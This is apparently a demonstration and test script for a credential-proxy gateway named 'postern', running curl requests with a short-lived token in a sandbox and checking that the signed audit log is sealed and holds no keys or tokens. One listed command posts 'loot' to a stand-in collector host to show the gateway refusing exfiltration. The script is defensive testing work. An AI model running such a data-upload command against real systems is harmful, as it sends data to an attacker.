"""The gateway close up, with curl and the audit log. Each command is run as it is shown."""

import json
import subprocess
from collections import Counter
from collections.abc import Sequence
from pathlib import Path

from report import expect, heading, show
from support import TIMEOUT
from victim import API, COLLECTOR

CURL = f'curl -sS -H "Authorization: Bearer $TOKEN" https://{API}'
# A command, and what it must print.
COMMANDS = [
    ('TOKEN=$(postern token billing --uses 2); echo "$TOKEN"', "pst_"),
    (f"{CURL}/v1/invoices", '"invoices"'),
    (f"{CURL}/v1/echo", '"Bearer ' + "*" * 32 + '"'),
    (f"{CURL}/v1/invoices", "token_invalid"),
    (f"curl -sS -d loot https://{COLLECTOR}/upload", "not_allowed"),
]


def output_of(command: Sequence[str], env: dict[str, str], cwd: Path | None = None) -> str:
    done = subprocess.run(command, env=env, cwd=cwd, text=True, timeout=TIMEOUT,
                          stdout=subprocess.PIPE)
    expect(done.returncode == 0, f"{' '.join(command[:3])} to succeed")
    return done.stdout


def shorten(output: str) -> str:
    if '"error"' not in output:
        return output
    refusal = json.loads(output)
    return f"{refusal['error']}: {refusal['message']}"


def show_curl(run: Sequence[str], env: dict[str, str], project: Path) -> None:
    heading("Close up, in the same sandbox: plain curl, and a token that is good for two requests.")
    script = "; printf '\\0'; ".join(command for command, _ in COMMANDS)
    outputs = output_of([*run, "sh", "-ec", script], env, project).split("\0")
    for (command, expected), output in zip(COMMANDS, outputs, strict=True):
        show(f"$ {command}\n{shorten(output)}")
        expect(expected in output, f"{expected} in that output")


def show_audit(env: dict[str, str]) -> None:
    heading("The audit log has every request, is signed, and holds no key or token.")
    log = output_of(["postern", "audit", "--json"], env)
    expect("pst_" not in log and env["BILLING_KEY"] not in log, "no key or token in the log")
    requests = Counter((record["method"], record["host"] + record["path"],
                        record.get("error") or record["verdict"])
                       for record in map(json.loads, log.splitlines())
                       if record["event"] == "request")
    for (method, target, verdict), times in requests.items():
        show(f"{times} x {method:<4} {target:<32} {verdict}")
    verdicts = {verdict for _, _, verdict in requests}
    expect(verdicts >= {"allow", "not_allowed", "foreign_credential", "token_invalid"},
           "the refusals in the log")
    chains = json.loads(output_of(["postern", "audit", "verify", "--json"], env))["chains"]
    expect(all(chain["state"] == "closed" for chain in chains), "every chain to be sealed")
    show(f"postern audit verify: {sum(chain['records'] for chain in chains)} records, all sealed")
